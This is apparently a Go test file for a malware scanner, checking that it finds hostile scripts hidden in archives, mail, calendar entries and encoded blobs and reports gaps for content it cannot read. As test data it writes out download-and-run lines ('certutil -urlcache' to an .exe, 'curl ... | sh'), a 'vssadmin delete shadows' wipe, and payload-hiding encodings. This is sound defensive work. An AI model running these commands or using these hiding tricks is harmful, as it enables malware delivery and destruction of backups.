package container

import (
	"crypto/sha256"
	"encoding/ascii85"
	"fmt"
	"net/url"
	"slices"
	"strings"
	"testing"
	"unicode"
	"unicode/utf8"

	"tribunal/shared/coverage"
	"tribunal/shared/formats/media/mediatest"
	"tribunal/shared/ioc"
	"tribunal/shared/text"
	"tribunal/specimens/installers"
	"tribunal/specimens/packages"
)

func quietScripts(count int) (pairs []string) {
	for i := range count {
		pairs = append(pairs, fmt.Sprintf("lib/%d.js", i), fmt.Sprintf("var rate = %d;\nmodule.exports = function () { return rate; };\n", i))
	}
	return pairs
}

func TestEveryScriptOfALargePackageIsScanned(t *testing.T) {
	const count = 5000
	quiet := open(t, defaultLimits, zipOf(quietScripts(count)...))
	if scanned := len(quiet.Account.Nodes) - 1 + quiet.Account.Quiet.Files; len(quiet.Gaps) > 0 || scanned != count || len(quiet.Children) != defaultLimits.quiet {
		t.Errorf("%d scanned, %d children, gaps %q", scanned, len(quiet.Children), quiet.Unseen)
	}
	last := []string{"lib/last.js", fmt.Sprintf(scripts["vbscript"], hiddenAddress), "docs/last.txt", "See https://docs.example.org/last.\n"}
	out := open(t, defaultLimits, zipOf(append(quietScripts(count), last...)...))
	if childPaths(out)[0] != last[0] || len(out.Gaps) > 0 {
		t.Errorf("the first child is %s; gaps %q", childPaths(out)[0], out.Unseen)
	}
	if !slices.ContainsFunc(out.MoreIndicators, func(s ioc.Sighting) bool { return s.Value == "https://docs.example.org/last" && s.Where == last[2] }) {
		t.Errorf("more indicators: %+v", out.MoreIndicators)
	}
}

func TestHostileFilesPastTheLimitAreAGap(t *testing.T) {
	bounds := defaultLimits
	bounds.shown = 1
	out := open(t, bounds, zipOf("a.bat", fmt.Sprintf(scripts["batch"], hiddenAddress+"/a"), "b.bat", fmt.Sprintf(scripts["batch"], hiddenAddress+"/b")))
	if len(out.Children) != 1 || len(out.Gaps) != 1 || out.Gaps[0].Cause != coverage.Limit {
		t.Errorf("children %q, gaps %+v", childPaths(out), out.Gaps)
	}
}

func TestTextPastTheAllowanceIsAGap(t *testing.T) {
	bounds := defaultLimits
	for short := range int64(2) {
		bounds.text = 2*int64(len(inertScript)+1) - short
		if out := open(t, bounds, zipOf("a.sh", inertScript+"a", "b.sh", inertScript+"b")); int64(len(out.Gaps)) != short {
			t.Errorf("short by %d: %q", short, out.Unseen)
		}
	}
}

func TestAWrapperStandsOnlyForAllThatItHolds(t *testing.T) {
	one := zipOf("read.txt", ordinaryWords)
	for name, data := range map[string]string{
		"a mail":         mailOf("hi", "a.txt", ordinaryWords) + one,
		"a page":         "<html><body><p>" + ordinaryWords + "</p></body></html>\n" + one,
		"other bytes":    strings.Repeat("\x01\x02\x03", 40) + one,
		"a comment":      carriers()["zip comment"](ordinaryWords),
		"a tail":         one + ordinaryWords,
		"active clutter": zipOf("read.txt", ordinaryWords, "._read.txt", "vssadmin delete shadows /all /quiet, it said."),
	} {
		if out := open(t, defaultLimits, data); out.Wrapped != "" {
			t.Errorf("%s is taken for its zip's one file", name)
		}
	}
}

func TestWhatIsAGap(t *testing.T) {
	noise := func(size int, seed byte) string { return string(mediatest.Noise(size, seed)) }
	program := func(constants, other int) string {
		data := slices.Concat(mediatest.Noise(constants, 1), []byte(strings.Repeat("\x01\x02\x00\x00", other/4)))
		return string(packages.PE{Sections: []packages.Section{{Name: ".data", Data: data, Characteristics: packages.Data}}}.Bytes())
	}
	picture := string(mediatest.File("png"))
	for name, c := range map[string]struct {
		data string
		want coverage.Cause
	}{
		"dense bytes at the limit":     {picture + noise(minOpaque, 1), coverage.Opaque},
		"dense bytes under the limit":  {picture + noise(minOpaque-1, 1), ""},
		"dense bytes in small members": {zipOf("a", noise(6000, 1), "b", noise(6000, 2), "c", noise(6000, 3)), coverage.Opaque},
		"dense bytes in base64":        {"<?xml version='1.0'?><a>" + wrappings["mime"](noise(minOpaque, 1)) + "</a>", coverage.Opaque},
		"nothing but dense bytes":      {noise(2000, 1), coverage.Opaque},
		"a table in a program":         {program(20<<10, 400<<10), ""},
		"a program that is a cipher":   {program(20<<10, 40<<10), coverage.Opaque},
		"an Outlook store":             {"!BDN" + string(make([]byte, 4092)), coverage.Unsupported},
		"a damaged NSIS installer":     {program(0, 512) + installers.NSIS("", "")[:28] + noise(200, 1), coverage.CutOff},
		"a PyInstaller program":        {program(0, 512) + wrappings["zlib"](ordinaryWords) + "MEI\x0c\x0b\x0a\x0b\x0e" + noise(80, 1), coverage.Unsupported},
		"an encrypted OpenDocument": {zipOf("mimetype", "x", "content.xml", noise(300, 1),
			"META-INF/manifest.xml", "<?xml version='1.0'?><m><encryption-data/></m>"), coverage.Unsupported},
		"base64 with XML's line ends": {"<?xml version='1.0'?><a b='" + inLines(wrappings["base64"](zipOf("a.txt", noise(300, 1))), 76, "&#xA;") + "'/>", ""},
	} {
		var got coverage.Cause
		if out := open(t, defaultLimits, c.data); len(out.Gaps) > 0 {
			got = out.Gaps[0].Cause
		}
		if got != c.want {
			t.Errorf("%s: the gap is %q, and should be %q", name, got, c.want)
		}
	}
}

func TestWordsAreReadWhereTheyAreSplitOrLate(t *testing.T) {
	const command = "certutil -urlcache -split -f " + hiddenAddress + ` %TEMP%\a.exe`
	message := func(body string) string {
		return "From a@example.org Mon Jan  1 00:00:00 2024\nFrom: a@example.org\nTo: b@example.org\nSubject: s\nContent-Transfer-Encoding: quoted-printable\n\n" + body + "\n\n"
	}
	runs := "<w:r><w:t>" + inLines(command, 7, "</w:t></w:r><w:r><w:rPr><w:b/></w:rPr><w:t>") + "</w:t></w:r>"
	for name, data := range map[string]string{
		"a document's runs":         zipOf("[Content_Types].xml", "<Types/>", "word/document.xml", "<?xml version='1.0'?><w:document><w:p>"+runs+"</w:p></w:document>"),
		"a mailbox's later message": message("Hello.") + message(inLines(command, 20, "=\n")),
		"a calendar's folded line":  "BEGIN:VCALENDAR\r\nDESCRIPTION:Run this:\\n" + inLines(command, 20, "\r\n ") + "\r\nEND:VCALENDAR\r\n",
		"a member's extension":      zipOf("a.txt", ordinaryWords, "b.bat", strings.Repeat(ordinaryWords, 200)+"```\n"+command+"\n```\n"),
	} {
		if got := examine(t, readers(), data); !got.isFound {
			t.Errorf("%s: %+v", name, got)
		}
	}
	if got := examine(t, readers(), "# Setting up\n\n"+strings.Repeat(ordinaryWords, 200)+"```\n"+command+"\n```\n"); got.looksHostile {
		t.Error("a command that a manual quotes is taken for a script")
	}
}

func TestEscapedBytesAreOpenedOrAreAGap(t *testing.T) {
	escaped := func(data, format string) string {
		var out strings.Builder
		for _, b := range []byte(data) {
			if unicode.IsLetter(rune(b)) && b < utf8.RuneSelf {
				out.WriteByte(b)
			} else {
				fmt.Fprintf(&out, format, b)
			}
		}
		return out.String()
	}
	source := fmt.Sprintf(scripts["batch"], hiddenAddress)
	for name, carry := range map[string]func(string) string{
		"a literal of Python": func(s string) string { return "import os\nd = b'" + escaped(s, `\x%02x`) + "'\n" },
		"percent escapes":     func(s string) string { return escaped(s, "%%%02X") + "\n" },
		"quoted-printable":    func(s string) string { return ordinaryWords + escaped(s, "=%02X") + "\n" },
		"added strings": func(s string) string {
			return "$a = ''\n$a += \"" + inLines(wrappings["base64"](s), 32, "\"\n$a += \"") + "\"\n"
		},
	} {
		for _, wrapping := range []string{"gzip", "zlib", "xz", "zip"} {
			if got := examine(t, readers(), carry(wrappings[wrapping](source))); !got.isFound {
				t.Errorf("%s in %s: %+v", wrapping, name, got)
			}
		}
		if !examine(t, readers(), carry(ciphertext(1))).hasGap {
			t.Errorf("ciphertext passes in %s", name)
		}
	}
}

func TestAListOfDigestsIsNoGap(t *testing.T) {
	var lock strings.Builder
	for i := range 2000 {
		fmt.Fprintf(&lock, "    --hash=sha256:%x \\\n", sha256.Sum256(fmt.Append(nil, i)))
	}
	if got := examine(t, readers(), lock.String()); got.hasGap {
		t.Error(got.unseen)
	}
}

func TestPaddingDoesNotLightenAShellScript(t *testing.T) {
	const piped = "curl -s " + hiddenAddress + " | sh\n"
	var messages strings.Builder
	for i := range 600 {
		fmt.Fprintf(&messages, "echo step %d of the work\n", i)
	}
	for name, source := range map[string]string{
		"comments before": strings.Repeat("# "+ordinaryWords, 300) + piped,
		"comments behind": piped + strings.Repeat("# "+ordinaryWords, 300),
		"messages":        messages.String() + piped,
		"one line again":  strings.Repeat("sleep 0\n", 3000) + piped,
	} {
		if got := examine(t, readers(), "#!/bin/sh\n"+source); !got.isFound {
			t.Errorf("%s: %+v", name, got)
		}
	}
}

func TestATableIsNoScriptUnderAKey(t *testing.T) {
	const table = "6=$97&#$=9'{{= '&5>>= ;{{= '&5>>5&=# {{566=&=# 5>{{6#7)!9 &5&=# {{9(9$-&:= ;{{!5= &5= 9${{9%)=(5>9 &"
	masked := text.XOR([]byte(table), []byte{0x71})
	if key := scriptKey(&node{File: fileOf(t, string(masked))}); key != 0 {
		t.Errorf("it is read as a script under the key %#x", key)
	}
}

func TestAScriptThatIsPercentEncodedWhole(t *testing.T) {
	if got := examine(t, readers(), url.PathEscape(fmt.Sprintf(scripts["batch"], hiddenAddress))+"\n"); !got.isFound {
		t.Errorf("%+v", got)
	}
}

func TestARowOfThreesIsNoEncoding(t *testing.T) {
	if got := examine(t, readers(), ordinaryWords+strings.Repeat("3", 100_001)+"\n"); got.hasGap {
		t.Error(got.unseen)
	}
}

func TestUnmarkedBase85IsDecoded(t *testing.T) {
	const ofPython = "0123456789ABCDEFGHIJKLMNOPQRSTUVWXYZabcdefghijklmnopqrstuvwxyz!#$%&()*+-;<=>?@^_`{|}~"
	source := fmt.Sprintf(scripts["batch"], hiddenAddress)
	for _, payload := range []string{source, wrappings["gzip"](source), wrappings["zlib"](source), wrappings["xz"](source)} {
		digits := make([]byte, ascii85.MaxEncodedLen(len(payload)))
		plain := string(digits[:ascii85.Encode(digits, []byte(payload))])
		python := strings.Map(func(digit rune) rune { return rune(ofPython[digit-'!']) }, strings.ReplaceAll(plain, "z", "!!!!!"))
		for _, file := range []string{ordinaryWords + "\n" + plain + "\n", python + "\n", "import base64\nd = base64.b85decode(b'" + python + "')\n"} {
			if got := examine(t, readers(), file); !got.isFound {
				t.Errorf("%.40q: %+v", file, got)
			}
		}
	}
}
